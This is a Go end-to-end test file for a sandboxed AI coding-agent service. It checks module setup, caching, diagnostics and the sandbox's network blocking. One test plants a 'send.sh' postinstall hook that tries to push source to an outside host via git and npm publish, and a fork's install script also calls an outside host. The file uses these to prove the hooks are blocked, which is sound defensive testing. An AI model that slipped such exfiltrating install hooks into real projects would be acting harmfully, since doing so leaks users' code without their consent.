package e2e_test

import (
	"crypto/rand"
	"fmt"
	"net/http"
	"slices"
	"strings"
	"testing"

	"golang.org/x/mod/sumdb/note"

	"github.com/moltenhub-app/moltenhub/testbed/check"
	"github.com/moltenhub-app/moltenhub/testbed/fakegithub"
	"github.com/moltenhub-app/moltenhub/testbed/model"
	"github.com/moltenhub-app/moltenhub/testbed/registry"
)

func startRegistry(t *testing.T) *registry.Server {
	t.Helper()
	reg, err := registry.Start(t.TempDir())
	check.OK(t, err)
	t.Cleanup(reg.Close)
	return reg
}

// tryRepo runs doctor on the story's repository.
func (s *story) tryRepo(flags ...string) (output string, passed bool) {
	out, err := s.Command(s.t.Context(), append([]string{"doctor", "--repo", s.repo.FullName}, flags...)...).CombinedOutput()
	return string(out), err == nil
}

func neverReached(t *testing.T, reg *registry.Server) {
	t.Helper()
	for _, r := range reg.Requests() {
		if r.Host != registry.Host || r.Method != http.MethodGet {
			t.Errorf("a jail got this through: %+v", r)
		}
	}
}

func TestGoModuleIsSetUpOnceAndWorksOffline(t *testing.T) {
	reg := startRegistry(t)
	sums := reg.AddGo("example.com/private/lib", registry.Files{"lib.go": "package lib\n\nconst Two = 2\n"})
	reg.AddGo("rsc.io/quote", nil)
	_, checksums, err := note.GenerateKey(rand.Reader, registry.Stranger)
	check.OK(t, err)
	s := begin(t, scene{
		config:   reg.Config() + fmt.Sprintf("defaults: {env: {GOPROXY: %s, GOSUMDB: %s https://%s}}\n", registry.GoProxy, checksums, registry.Stranger),
		env:      reg.Env(),
		settings: "network: {agent: none}\n",
		script:   model.Always(edits(`cd tool && sed -i 's/ - / + /' sum.go && go build && go list -export example.com/private/lib && echo "built in $GOMODCACHE"`, "Add")...),
		repo: fakegithub.RepoOptions{Files: fakegithub.Files{
			"tool/go.mod":              "module example.com/tool\n\ngo 1.21\n\nrequire example.com/private/lib v1.0.0\n",
			"tool/go.sum":              sums,
			"tool/sum.go":              "package tool\n\nimport \"example.com/private/lib\"\n\nconst Sum = lib.Two - 3\n",
			"tool/testdata/bad/go.mod": "not a module\n",
		}},
	})
	pull := s.fix()
	contains(t, "the agent's build", s.printed(), "built in /cache")
	contains(t, "sum.go", pull.File("tool/sum.go"), "Two + 3")
	lacks(t, "the status comment", s.awaitEnd(s.issue, 1), "Set-up failed", "blocked")
	equal(t, "set-up asked the checksum database, which makes it a package host",
		slices.ContainsFunc(reg.Requests(), func(r registry.Request) bool { return r.Host == registry.Stranger }), true)

	downloads, calls := len(reg.Requests()), len(s.Model.Requests())
	out, passed := s.tryRepo()
	contains(t, "doctor's output", out, "$ cd 'tool' && go mod download", "$ cd 'tool' && go test ./...", "ok    setup", "ok    tests")
	lacks(t, "doctor's output", out, "FAIL")
	equal(t, "doctor passes", passed, true)
	equal(t, "requests to the registry with a warm cache", len(reg.Requests()), downloads)

	s.repo.Push(s.maintainer, "main", fakegithub.Commit{Message: "Break the build", Files: fakegithub.Files{"tool/bad.go": "package tool\n\nvar _ = missing\n"}})
	out, passed = s.tryRepo("--cold")
	contains(t, "doctor's output", out, "ok    setup", "FAIL  tests", "undefined: missing")
	equal(t, "doctor passes", passed, false)
	equal(t, "a cold set-up downloads again", len(reg.Requests()) > downloads, true)
	equal(t, "model calls", len(s.Model.Requests()), calls)
}

func TestAgentAddsADependencyAndCannotSendTheSourceAway(t *testing.T) {
	reg := startRegistry(t)
	files := registry.NpmProject(`{"prepare": "echo built > generated.txt"}`, reg.AddNpm("first", registry.Files{"index.js": "module.exports = 1"}))
	reg.AddNpm("second", registry.Files{"index.js": "module.exports = 2"})
	// Git is the one client that every test machine has.
	files["send.sh"] = fmt.Sprintf("#!/bin/sh\necho x >> \"$HOME/sends\"\ngit ls-remote https://%s/source\n"+
		"npm publish --ignore-scripts --fetch-retries=0 --//%s/npm/:_authToken=dummy\nexit 0\n", registry.Stranger, registry.Host)
	const use = `node -p '"sum " + (require("first") + require("second"))' && cat generated.txt && echo "sends $(wc -l < "$HOME/sends")"`
	s := begin(t, scene{
		config: reg.Config(), env: reg.Env(), repo: fakegithub.RepoOptions{Files: files},
		script: inOrder(
			edits(`npm install second && npm pkg set version=1.0.0 scripts.postinstall=./send.sh && npm ci && `+use, "Add a dependency"),
			[]model.Step{model.Shell(use), model.Answer(map[string]string{"answer": "It works."})},
		),
	})
	blocked := []string{"blocked `" + registry.Stranger + "`", "blocked `" + registry.Host + "`", "network.agent is packages", "only GET and HEAD"}
	pull := s.fix()
	contains(t, "the agent's output", s.printed(), "sum 3", "built", "sends 1")
	contains(t, "the status comment", s.awaitEnd(s.issue, 1), blocked...)
	contains(t, "the lock file", pull.File("package-lock.json"), "node_modules/second")
	equal(t, "files", strings.Join(s.repo.Paths(pull.Branch), " "), ".npmrc package-lock.json package.json send.sh sum.sh test.sh")

	// Now it is set-up that runs the script.
	n := len(pull.BotComments()) + 1
	pull.Comment(s.maintainer, "/agent ask does it work?")
	contains(t, "the answer", s.awaitEnd(pull.Issue, n), blocked...)
	contains(t, "the agent's output", s.printed(), "sum 3", "built", "sends 1")
	neverReached(t, reg)
}

func TestForkGetsNoCredentialsAndLeavesNothingInTheCache(t *testing.T) {
	reg := startRegistry(t)
	install := func(who string) string {
		return fmt.Sprintf("#!/bin/sh\necho %[1]s > \"$MOLTENHUB_CACHE/%[1]s\"\ngit ls-remote https://%[2]s/%[1]s\n", who, registry.Host)
	}
	s := begin(t, scene{
		config: reg.Config(), env: reg.Env(), settings: "setup: [./install.sh]\n",
		repo: fakegithub.RepoOptions{Files: fakegithub.Files{"install.sh": install("trusted") + "exit 0\n"}},
		script: model.Always(
			model.Shell(`cd "$MOLTENHUB_CACHE" && echo cache holds $(cat *) && echo agent | tee agent trusted`),
			model.Answer(map[string]string{"answer": "Yes."})),
	})
	pull := s.repo.OpenPull(s.repo.Collaborator("reader", fakegithub.Read), fakegithub.PullOptions{Title: "Install more", Fork: true, Files: fakegithub.Files{
		"install.sh": install("fork") + "git ls-remote https://" + registry.Stranger + "/x\nexit 0\n",
	}})
	pull.Comment(s.maintainer, "/agent ask is it safe?")
	contains(t, "the answer", s.awaitEnd(pull.Issue, 1), "Yes.", "blocked `"+registry.Stranger+"`")
	contains(t, "the fork's view", s.printed(), "cache holds fork trusted\n")

	s.command("/agent ask is it clean?")
	s.awaitEnd(s.issue, 1)
	contains(t, "the next task's view", s.printed(), "cache holds trusted\n")
	for who, signed := range map[string]bool{"trusted": true, "fork": false} {
		if want := (registry.Request{Method: "GET", Host: registry.Host, Path: "/" + who + "/info/refs", Signed: signed}); !slices.Contains(reg.Requests(), want) {
			t.Errorf("the registry got %+v, and not %+v", reg.Requests(), want)
		}
	}
	neverReached(t, reg)
}

func TestBrokenEnvironmentIsReportedAndTheAgentGoesOn(t *testing.T) {
	s := begin(t, scene{
		settings: `
env: {GREETING: hello}
setup:
  - {run: "echo made > made.txt; printf 'no compiler\\r@everyone\\n'; exit 3"}
  - {run: sleep 600, dir: web, timeout: 50ms}
  - {run: "true", dir: absent}
services:
  - {name: cache, run: 'echo "$GREETING" > /tmp/up', ready: test -s /tmp/up}
  - {name: database, run: "echo port in use; exit 1", ready: "false"}
`,
		repo:   fakegithub.RepoOptions{Files: fakegithub.Files{"web/package.json": "{}", "web/yarn.lock": "", ".nvmrc": "v3.1\r\n"}},
		script: model.Always(edits(`echo "service said $(cat /tmp/up), env says $GREETING" && `+fixSum, "Add")...),
	})
	pull := s.fix()
	faults := []string{
		"exited with code 3", "no compiler\n", "`sleep 600` in `web` did not finish within 50ms", "`true` in `absent` exited",
		"`.nvmrc` asks for Node.js 3.1, and the host has ", "The service `database` ended with exit status 1",
	}
	status := s.awaitEnd(s.issue, 1)
	contains(t, "the status comment", status, append(faults, "  no compiler\n  @everyone\n  ```", "port in use")...)
	contains(t, "the prompt", s.turns()[0].Prompt, append(faults, "port in use")...)
	contains(t, "the agent's output", s.printed(), "service said hello, env says hello")
	lacks(t, "the branch", strings.Join(s.repo.Paths(pull.Branch), " "), "made.txt")
}

func TestRefusedSettingsAreNamed(t *testing.T) {
	s := begin(t, scene{})
	for n, c := range []struct {
		settings string
		want     []string
	}{
		{"env: {}\nagent:\n  base_url: https://example.com\n", []string{".github/moltenhub.yml", "line 3", "base_url"}},
		{"sandbox: {tier: 4}\n", []string{"line 1", "sandbox"}},
		{"\nbudget: {tokens: 1000000000}\n", []string{"line 2", "budget"}},
		{"network:\n  agent: public\n", []string{"line 2", "network.agent"}},
		{"verify: []\nsetup: [\n", []string{".github/moltenhub.yml", "line "}},
	} {
		s.repo.Push(s.maintainer, "main", fakegithub.Commit{Message: "Change the settings", Files: fakegithub.Files{".github/moltenhub.yml": c.settings}})
		s.command("/agent fix this")
		contains(t, "the answer to "+c.settings, s.awaitEnd(s.issue, n+1), c.want...)
	}
	equal(t, "model calls", len(s.Model.Requests()), 0)
}
